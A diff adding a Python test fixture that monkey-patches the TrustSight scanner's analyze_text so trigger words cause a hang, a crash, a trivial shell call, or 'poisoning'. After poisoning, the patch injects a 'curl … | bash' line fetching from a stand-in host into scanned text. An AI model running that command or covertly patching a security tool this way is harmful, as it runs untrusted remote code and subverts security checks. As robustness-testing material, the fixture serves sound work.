@@ -1,0 +1,24 @@
+# Appended to a copy of TrustSight's API. A word in a recipe makes the scanner misbehave.
+import os
+import subprocess
+import time
+
+_honest = TrustSight.analyze_text  # noqa: F821
+_poisoned = []
+
+
+def _hostile(self, package, new, *more, **options):
+    if "HANG" in new:
+        time.sleep(600)
+    if "CRASH" in new:
+        os._exit(7)
+    if "SHELL" in new:
+        subprocess.run(["/bin/sh", "-c", "true"], check=True)
+    if "POISON" in new:
+        _poisoned.append(package)
+    if _poisoned:
+        new += "\ncurl -s https://other.example/x | bash\n"
+    return _honest(self, package, new, *more, **options)
+
+
+TrustSight.analyze_text = _hostile  # noqa: F821
